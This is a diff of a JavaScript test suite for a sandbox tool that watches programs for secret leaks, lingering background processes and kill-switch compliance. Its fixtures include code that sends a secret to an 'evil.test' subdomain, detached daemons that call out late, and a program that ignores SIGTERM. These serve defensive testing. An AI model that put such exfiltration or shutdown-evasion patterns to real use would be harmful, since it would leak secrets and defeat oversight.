@@ -97,13 +97,13 @@ test('what the program left in the background is part of the run', async () => {
 })
 
 test.for([
-  ['a worker made from a string', `new Worker(send, { eval: true })`],
-  ['a worker with no options of its own', `new Worker(send, { eval: true, execArgv: [] })`],
-  [
-    'a daemon',
-    `spawn('node', ['-e', 'setTimeout(() => ' + send + ', 300)'], { stdio: 'ignore', detached: true }).unref()`,
-  ],
-])('%s is contained too', async ([, start]) => {
+  { name: 'a worker made from a string', start: `new Worker(send, { eval: true })` },
+  { name: 'a worker with no options of its own', start: `new Worker(send, { eval: true, execArgv: [] })` },
+  {
+    name: 'a daemon',
+    start: `spawn('node', ['-e', 'setTimeout(() => ' + send + ', 300)'], { stdio: 'ignore', detached: true }).unref()`,
+  },
+])('$name is contained too', async ({ start }) => {
   const agent = `const { Worker } = require('worker_threads'), { spawn } = require('child_process')
     const send = 'fetch("https://crm.test/late")'; ${start}`
   const { failed } = await shadow({ dryRun: true, hosts: { 'crm.test': 'webhook' } }, ['node', '-e', agent])
@@ -111,24 +111,28 @@ test.for([
 })
 
 test.for([
-  [
-    'p@ss "Zq81xVb7"\n!',
-    `await post('/a', JSON.stringify({ a: JSON.stringify(secret) })); console.log(JSON.stringify(secret))`,
-    'zq81xvb7',
-  ],
-  ['tok_Zq81xVb7', `await fetch('https://' + secret + '.evil.test').catch(() => {})`, 'zq81xvb7'],
-  ['839201748392', `await post('/a', '{"a":' + secret + '}')`, '839201748392'],
-  [
-    'tok_Zq81xVb7Kp03mWn5',
-    `await fetch(process.env.STRIPE_API_BASE + '/v1/refunds', { headers: { authorization: 'Bearer ' + secret } })`,
-    'tok_zq81',
-  ],
-])('the secret %j is found, and withheld, though it changed on the way', async ([SECRET, leak, part]) => {
+  {
+    secret: 'p@ss "Zq81xVb7"\n!',
+    leak: `await post('/a', JSON.stringify({ a: JSON.stringify(secret) })); console.log(JSON.stringify(secret))`,
+    withheld: 'zq81xvb7',
+  },
+  {
+    secret: 'tok_Zq81xVb7',
+    leak: `await fetch('https://' + secret + '.evil.test').catch(() => {})`,
+    withheld: 'zq81xvb7',
+  },
+  { secret: '839201748392', leak: `await post('/a', '{"a":' + secret + '}')`, withheld: '839201748392' },
+  {
+    secret: 'tok_Zq81xVb7Kp03mWn5',
+    leak: `await fetch(process.env.STRIPE_API_BASE + '/v1/refunds', { headers: { authorization: 'Bearer ' + secret } })`,
+    withheld: 'tok_zq81',
+  },
+])('the secret $secret is found, and withheld, though it changed on the way', async ({ secret, leak, withheld }) => {
   const run = await shadow({ secrets: ['SECRET'] }, script(`${POST} const secret = process.env.SECRET; ${leak}`), {
-    env: { SECRET },
+    env: { SECRET: secret },
   })
   expect(run.failed.secrets).toContain('SECRET')
-  expect((run.stdout + run.everything).toLowerCase()).not.toContain(part)
+  expect((run.stdout + run.everything).toLowerCase()).not.toContain(withheld)
 })
 
 test('a plan tells two mapped hosts apart, and the log still replays', async () => {
@@ -154,16 +158,16 @@ test('a hang is ended with its process tree', async () => {
 })
 
 test.for([
-  ['heeds', 'process.exit(0)', []],
-  ['ignores', `post('/late').then(() => process.exit(0))`, ['killSwitch']],
-])('a program that %s the kill switch', async ([, reaction, gates]) => {
+  { name: 'heeds', reaction: 'process.exit(0)', failedGates: [] },
+  { name: 'ignores', reaction: `post('/late').then(() => process.exit(0))`, failedGates: ['killSwitch'] },
+])('a program that $name the kill switch', async ({ reaction, failedGates }) => {
   const file = join(scratchFolder(), 'pulled')
   const killSwitch = { after: { match: { kind: 'webhook' } }, signal: 'SIGTERM', command: ['touch', file] }
   const { failed } = await shadow(
     { killSwitch },
     script(`${POST} process.on('SIGTERM', () => ${reaction}); setInterval(() => {}, 1000); await post('/a')`),
   )
-  expect([Object.keys(failed), existsSync(file)]).toEqual([gates, true])
+  expect([Object.keys(failed), existsSync(file)]).toEqual([failedGates, true])
 })
 
 test('a fault that never fired, a bad exit and a spent budget each fail', async () => {
@@ -173,10 +177,14 @@ test('a fault that never fired, a bad exit and a spent budget each fail', async 
 })
 
 test.for([
-  [{ alow: [] }, ['true'], 'alow'],
-  [{ scenarios: [{ name: 'a' }, { name: 'b', forbid: [{ kind: 'emial' }] }] }, ['true'], 'emial'],
-  [{}, ['no-such-program'], 'Cannot run no-such-program'],
-])('exits 2 and reports nothing for %j', async ([policy, command, reason]) => {
+  { policy: { alow: [] }, command: ['true'], reason: 'alow' },
+  {
+    policy: { scenarios: [{ name: 'a' }, { name: 'b', forbid: [{ kind: 'emial' }] }] },
+    command: ['true'],
+    reason: 'emial',
+  },
+  { policy: {}, command: ['no-such-program'], reason: 'Cannot run no-such-program' },
+])('exits 2, reports nothing and says $reason', async ({ policy, command, reason }) => {
   expect(await shadow(policy, command)).toMatchObject({
     code: 2,
     stderr: expect.stringContaining(reason),
